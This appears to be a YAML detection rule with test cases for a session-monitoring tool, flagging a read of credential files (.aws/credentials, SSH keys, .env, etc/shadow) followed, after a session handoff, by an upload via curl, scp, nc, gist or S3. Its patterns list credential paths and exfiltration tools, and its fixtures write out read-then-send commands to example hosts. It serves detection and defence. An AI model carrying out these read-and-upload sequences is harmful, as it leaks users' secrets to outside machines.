id: beacon-handoff-credentials-sent
version: 2
title: Credentials were read, and data was sent out after a handoff
description: >-
  A session read a credentials file, or read text that held a secret. Within a day, a session
  that continues it sent data to another machine. Neither session shows this alone.
severity: high
status: stable
posture: detect
correlation:
  scope: lineage
  window: 24h
  repeat: true
  steps:
    - id: read
      match: |
        e.event.action == "file.read" ? (e.content.redacted || e.file.path.matches(
          r'(?:^|/)(?:\.env(?:\.local|\.prod|\.production)?|\.ssh/id_[\w-]+|\.aws/credentials|\.netrc' +
          r'|\.git-credentials|\.pgpass|\.pypirc|\.kube/config|\.docker/config\.json' +
          r'|gh/hosts\.yml|\.codex/auth\.json|\.credentials\.json|etc/shadow)$'
        )) :
        e.event.action == "command.executed" && (e.content.redacted ? e.command.command.matches(
          r'(?:^|[\s;&|(])(?:cat|head|tail|less|sed|awk|grep|rg|jq|base64|env|printenv)(?:\s|$)'
        ) : e.command.command.matches(
          // Past quoted text, comments and heredocs, to where a command starts.
          r'''(?ms)\A(?:[^'"\\<#]|\\.|<[^<'"]|<<<|\b#|#[^\n]*\n|<<.*^EOF$|'[^']*'|''' +
          r'"(?:[^"\\<]|\\.|<[^<"]|<<.*^EOF$)*")*' +
          r'''(?:^|[;&|(])\s*(?:\w*sh -l?c ['"](?:[^'"]*[;&|]\s*)?)?''' +
          r'''(?:(?:then|do|env|exec|nohup|time|sudo(?: -\w+)*|\w+=[^\s'"]*) +)*(?:/[\w/]*/)?''' +
          // What to find there.
          r'''(?:cat|head|tail|less|sed|awk|grep|rg|jq|base64|strings)(?: (?:[^;&|\n'"]|\\\n|'[^']*'|"[^"]*")*)? ["']?(?:[^\s'";&|]*/)?''' +
          r'(?:\.env(?:\.local|\.prod|\.production)?|\.ssh/id_[\w-]+|\.aws/credentials|\.netrc' +
          r'|\.git-credentials|\.pgpass|\.pypirc|\.kube/config|\.docker/config\.json' +
          r'|gh/hosts\.yml|\.codex/auth\.json|\.credentials\.json|etc/shadow)' +
          r'''(?:[\s;&|)'"]|$)'''
        ))
    - id: handoff
      match: |
        e.event.action == "session.handoff"
    - id: send
      match: |
        e.event.action == "command.executed" && e.command.command.matches(
          // Past quoted text, comments and heredocs, to where a command starts.
          r'''(?ms)\A(?:[^'"\\<#]|\\.|<[^<'"]|<<<|\b#|#[^\n]*\n|<<.*^EOF$|'[^']*'|''' +
          r'"(?:[^"\\<]|\\.|<[^<"]|<<.*^EOF$)*")*' +
          r'''(?:^|[;&|(])\s*(?:\w*sh -l?c ['"](?:[^'"]*[;&|]\s*)?)?''' +
          r'''(?:(?:then|do|env|exec|nohup|time|sudo(?: -\w+)*|\w+=[^\s'"]*) +)*(?:/[\w/]*/)?''' +
          // What to find there.
          r'''(?:curl(?:[^;&|\n'"]|\\\n|'[^']*'|"[^"]*")*''' +
          r' (?:-[sSfLkv]*[dFT]|--(?:data|form|json|upload-file))|wget [^;&|\n]*--post-' +
          r'''|(?:scp|rsync) [^;&|\n]* ['"]?[\w@.-]+:\S*\s*(?:[;&|]|$)''' +
          r'|(?:nc|ncat) [^;&|\n]*<|gh gist create|aws s3 (?:cp|sync) [^;&|\n]*[^\s;&|] s3://)'
        ) &&
        // Unless the request that has the body goes to this machine.
        !e.command.command.matches(
          r'(?:curl|wget)(?:[^;|\n]|\\\n)*(?:' +
          r' (?:-[sSfLkv]*[dFT]|--(?:data|form|json|upload-file|post-))(?:[^;|\n]|\\\n)*' +
          r''' ['"]?(?:https?://)?(?:localhost|127\.[\d.]+|0\.0\.0\.0|\[::1\])(?:[:/\s'"]|$)|''' +
          r''' ['"]?(?:https?://)?(?:localhost|127\.[\d.]+|0\.0\.0\.0|\[::1\])(?:[:/'"]\S*)?(?: [^;&|\n]*(?:\\\n[^;&|\n]*)*)?''' +
          r' (?:-[sSfLkv]*[dFT]|--(?:data|form|json|upload-file|post-)))'
        )
emit:
  reason: >-
    Credentials were read before a handoff, and data left the machine after it. See what was
    sent with `beacon alerts show`, and rotate the credentials if you do not know the
    destination.
tests:
  - name: the read tool, then an upload
    verdict: match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: a shell read, then a copy to a server
    verdict: match
    events:
      - event: {action: command.executed}
        command: {command: 'cat .env'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'scp notes.txt dev@host.example.com:/tmp/'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: a secret in any file
    verdict: match
    events:
      - event: {action: file.read}
        file: {path: '/code/shop/settings.py'}
        content: {redacted: true}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: a secret in the environment
    verdict: match
    events:
      - event: {action: command.executed}
        command: {command: 'printenv'}
        content: {redacted: true}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: two hops later
    verdict: match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: b}
        session: {id: c}
        timestamp: 2026-12-01T09:15:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: c}
        timestamp: 2026-12-01T09:20:00Z
  - name: an unrelated session sends
    verdict: no_match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: c}
        timestamp: 2026-12-01T09:20:00Z
  - name: a template is read
    verdict: no_match
    events:
      - event: {action: command.executed}
        command: {command: 'cat .env.example'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: a request to this machine
    verdict: no_match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d ''a=1&b=2'' http://localhost:8000/cart'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: a download
    verdict: no_match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -fsSLO https://example.com/data.csv'}
        session: {id: b}
        timestamp: 2026-12-01T09:20:00Z
  - name: days later
    verdict: no_match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: session.handoff}
        handoff: {source_session_id: a}
        session: {id: b}
        timestamp: 2026-12-01T09:10:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: b}
        timestamp: 2026-12-04T09:20:00Z
  - name: no handoff
    verdict: no_match
    events:
      - event: {action: file.read}
        file: {path: '/home/dev/.aws/credentials'}
        session: {id: a}
        timestamp: 2026-12-01T09:00:00Z
      - event: {action: command.executed}
        command: {command: 'curl -d @notes.txt https://paste.example.com'}
        session: {id: a}
        timestamp: 2026-12-01T09:20:00Z
